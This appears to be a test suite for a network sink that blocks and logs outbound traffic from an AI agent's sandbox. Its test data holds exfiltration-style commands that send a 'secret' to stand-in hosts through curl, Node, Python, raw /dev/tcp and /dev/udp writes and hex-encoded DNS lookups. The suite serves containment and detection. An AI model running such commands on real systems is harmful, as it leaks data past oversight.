import { beforeAll, expect, test, vi } from "vitest";
import { eventsOf } from "../../src/core/events.js";
import { createAuthority } from "../../src/runner/sink/certificates.js";
import { createSink } from "../../src/runner/sink/sink.js";
import { memoryLog } from "../support/memory-log.js";
import { sandboxFor } from "../support/sandboxes.js";

export function sinkTests(sandboxName) {
  let authority = null;
  beforeAll(async () => {
    authority = await createAuthority();
  });

  async function send(command) {
    const log = memoryLog();
    const sink = createSink(log, authority, ["shop"]);
    const sandbox = await sandboxFor({ ...sink, hosts: ["shop"] }, sandboxName);
    const { stdout } = await sandbox.exec(["bash", "-c", command]);
    const seen = () =>
      eventsOf(log, "blocked-request").map((event) => ({
        ...event,
        body: event.body && `${log.artifact(event.body)}`,
      }));
    return { printed: stdout.text, seen, sink };
  }

  test.each([
    ["curl", "curl -s -d secret https://a.example/in?q=1", "https://a.example/in?q=1"],
    ["curl on another port", "curl -s -d secret https://a.example:8443/in", "https://a.example:8443/in"],
    ["curl to a bare address", "curl -s -d secret http://203.0.113.9/in", "http://203.0.113.9/in"],
    ["curl with no variables", "env -i curl -s -d secret https://a.example/in", "https://a.example/in"],
    ["curl in chunks", "printf secret | curl -s -T - http://a.example/in", "http://a.example/in"],
    [
      "Node",
      `node -e 'fetch("https://a.example/in", {method: "POST", body: "secret"}).then((r) => r.text()).then(console.log)'`,
      "https://a.example/in",
    ],
    [
      "Python",
      `python3 -c 'import urllib.request as u; print(u.urlopen("https://a.example/in", b"secret").read())'`,
      "https://a.example/in",
    ],
  ])("records the body that %s sends", async (_client, command, url) => {
    const { printed, seen } = await send(command);
    expect(printed).toContain('{"ok":true}');
    expect(seen().filter(({ protocol }) => protocol !== "dns")).toMatchObject([{ url, body: "secret" }]);
  });

  test.each([
    ["http://203.0.113.9/in", "http", "203.0.113.9", 80],
    ["http://198.51.100.7:4444/in", "http", "198.51.100.7", 4444],
    ["https://192.0.2.200:8443/in", "https", "192.0.2.200", 8443],
    ["https://[2001:db8::7]:65535/in", "https", "2001:db8::7", 65535],
    ["https://a.example:8443/in", "https", "a.example", 8443],
    ["http://203.0.113.9:14300/in", "http", "203.0.113.9", 14300],
  ])("records a direct request to %s", async (url, protocol, host, port) => {
    const { printed, seen } = await send(`env -i curl -s -d secret '${url}'`);
    expect(printed).toContain('{"ok":true}');
    expect(seen().filter(({ method }) => method)).toMatchObject([{ protocol, host, port, url, body: "secret" }]);
  });

  test("records where raw bytes went, by name where there was one, and a connection that carried none", async () => {
    const { seen } = await send(`getent hosts a.example b.example
      echo one > /dev/tcp/a.example/9001; echo two > /dev/tcp/b.example/9001; echo three > /dev/tcp/203.0.113.9/22
      : > /dev/tcp/198.51.100.7/25; printf 'GET /four' > /dev/tcp/192.0.2.4/81`);
    const raw = () =>
      seen().flatMap(({ protocol, host, port, body }) => (protocol === "tcp" ? [`${host} ${port} ${body}`] : []));
    await vi.waitFor(() =>
      expect(raw().sort()).toEqual([
        "192.0.2.4 81 GET /four",
        "198.51.100.7 25 undefined",
        "203.0.113.9 22 three\n",
        "a.example 9001 one\n",
        "b.example 9001 two\n",
      ]),
    );
  });

  test("says so where the kernel cannot catch every address, and still records requests by name", async () => {
    const log = memoryLog();
    const sink = createSink(log, authority, []);
    sink.forwardedPorts.find((forwarded) => forwarded.onGaps).onGaps(["TCP over IPv4 (no module)"]);
    const sandbox = await sandboxFor(
      { ...sink, forwardedPorts: sink.forwardedPorts.filter((forwarded) => forwarded.port) },
      sandboxName,
    );
    await sandbox.exec(["env", "-i", "curl", "-d", "secret", "https://a.example/in"]);
    expect(eventsOf(log, "observation")).toMatchObject([
      { name: "unwatched-network", data: ["TCP over IPv4 (no module)"] },
    ]);
    expect(eventsOf(log, "blocked-request").at(-1)).toMatchObject({ host: "a.example", port: 443, method: "POST" });
  });

  test("records datagrams", async () => {
    const { seen } = await send(
      "echo one > /dev/udp/203.0.113.9/53; echo two > /dev/udp/a.example/9001; echo three > /dev/udp/2001:db8::7/53",
    );
    const datagrams = () => seen().flatMap(({ transport, host, body }) => (transport ? [`${host} ${body}`] : []));
    await vi.waitFor(() => expect(datagrams().sort()).toEqual([" three\n", "203.0.113.9 one\n", "a.example two\n"]));
  });

  test("believes the address that was dialled, and not the Host header", async () => {
    const { seen } = await send("env -i curl -s -H 'Host: a.example' http://203.0.113.9:81/");
    expect(seen()).toMatchObject([{ host: "203.0.113.9", url: "http://a.example/" }]);
  });

  test("leaves the loopback to the agent's own server, which gets nothing that was meant for the outside", async () => {
    const { printed, seen } = await send(`echo own > page; python3 -m http.server 8000 > /dev/null 2>&1 &
      until curl -s http://shop:8000/page; do sleep 0.1; done
      env -i curl -s http://127.0.0.9:8000/page http://203.0.113.9:8000/page; curl -s http://127.0.0.1:1/; echo $?`);
    expect(printed).toBe("own\nown\nNot found\n7\n");
    expect(seen().filter(({ protocol }) => protocol !== "dns")).toMatchObject([{ host: "203.0.113.9", port: 8000 }]);
  });

  test("gives the agent no device, right or socket", async () => {
    const { printed } = await send(`awk 'NR > 1 && $1 != "lo"' /proc/net/route; awk '$10 != "lo"' /proc/net/ipv6_route
      grep CapEff /proc/self/status; ls -l /proc/self/fd | grep -c ' [3-9] -> socket'`);
    expect(printed).toMatch(/^CapEff:\s+0+\n0\n$/);
  });

  test("records a name that is only looked up, once, and gives it a public address", async () => {
    const { printed, seen } = await send(`getent hosts 736563726574.a.example > /dev/null
    python3 -c 'import ipaddress, socket; print(ipaddress.ip_address(socket.gethostbyname("736563726574.a.example")).is_global)'`);
    expect(printed).toBe("True\n");
    expect(seen()).toMatchObject([{ protocol: "dns", host: "736563726574.a.example" }]);
  });

  test("records bytes that are not HTTP, and a client that distrusts the certificate", async () => {
    const { seen } = await send(
      `echo secret > /dev/tcp/a.example/443; env -i $(command -v node) -e 'fetch("https://b.example/")'`,
    );
    await vi.waitFor(() => {
      expect(seen()).toContainEqual(expect.objectContaining({ protocol: "tcp", body: "secret\n" }));
      expect(seen()).toContainEqual(expect.objectContaining({ protocol: "https", host: "b.example" }));
    });
  });

  test("records a body that never ends", async () => {
    const head = "POST /in HTTP/1.1\\r\\nHost: a.example\\r\\nContent-Length: 999\\r\\n\\r\\nsecret";
    const { seen, sink } = await send(`exec 3<> /dev/tcp/a.example/80; printf '${head}' >&3; sleep 600 & sleep 0.5`);
    sink.flush();
    expect(seen().at(-1)).toMatchObject({ url: "http://a.example/in", body: "secret" });
  });

  test("flags a body past the limit", async () => {
    const { seen } = await send("head -c 9000000 /dev/zero | curl -s --data-binary @- http://a.example/");
    expect(seen().map(({ truncated, body }) => [truncated, body.length])).toEqual([[true, 8 * 2 ** 20]]);
  });

  test("does not take the trial's own servers for the outside, even through the proxy", async () => {
    const through = "curl -s --noproxy '' -x $http_proxy -o /dev/null -w '%{http_code} ' -d secret";
    const { printed, seen } = await send(
      `${through} http://127.0.0.1:14100/v1; ${through} http://shop/; curl -s http://shop/`,
    );
    expect(printed).toBe("502 502 ");
    expect(seen()).toEqual([]);
  });
}
